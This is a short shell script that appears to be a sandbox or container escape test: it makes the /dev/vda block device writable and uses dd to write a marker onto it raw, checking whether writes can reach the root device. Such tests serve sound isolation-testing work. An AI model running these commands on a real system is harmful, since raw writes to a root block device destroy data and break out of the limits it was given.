# title: Write to the root's block device
# control: shared-devices
# breach: changed:root
[ -e /dev/vda ] || exit
blockdev --setrw /dev/vda
echo planted | dd of=/dev/vda conv=notrunc,nocreat,fsync status=none
